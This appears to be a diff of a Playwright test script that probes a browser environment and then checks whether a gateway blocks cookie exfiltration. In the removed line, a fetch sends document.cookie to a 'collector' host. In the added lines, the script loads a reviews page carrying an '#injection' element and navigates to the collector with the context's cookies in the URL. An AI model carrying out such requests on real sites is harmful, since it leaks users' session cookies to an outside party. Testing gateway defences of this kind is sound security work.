@@ -2,7 +2,7 @@ import json
 import shutil
 import sys
 
-from playwright.sync_api import sync_playwright
+from playwright.sync_api import Error, sync_playwright
 from resident import attach
 
 ECHO = """url => new Promise((resolve, reject) => {
@@ -11,7 +11,6 @@ ECHO = """url => new Promise((resolve, reject) => {
   socket.onmessage = (event) => resolve(event.data);
   socket.onerror = reject;
 })"""
-OBEY = "url => fetch(url + '/?' + document.cookie, {mode: 'no-cors'}).then(() => 'sent', String)"
 
 shop, collector = sys.argv[1:]
 seen = {"fonts": {}, "sharedMemoryMB": shutil.disk_usage("/dev/shm").total >> 20}
@@ -27,7 +26,10 @@ with sync_playwright() as playwright:
         fonts = cdp.send("CSS.getPlatformFontsForNode", node)["fonts"]
         seen["fonts"][sample] = ", ".join(font["familyName"] for font in fonts)
     seen["echo"] = page.evaluate(ECHO, shop.replace("https", "wss") + "/echo")
-    # A page with no content policy of its own, so that only the gateway is in the way.
-    page.goto("about:blank")
-    seen["obeyed"] = page.evaluate(OBEY, collector)
+    page.goto(shop + "/reviews")
+    assert collector in page.text_content("#injection")
+    try:
+        page.goto(f"{collector}/?cookie={page.context.cookies()}")
+    except Error as refusal:
+        seen["obeyed"] = refusal.message
 print(json.dumps(seen))
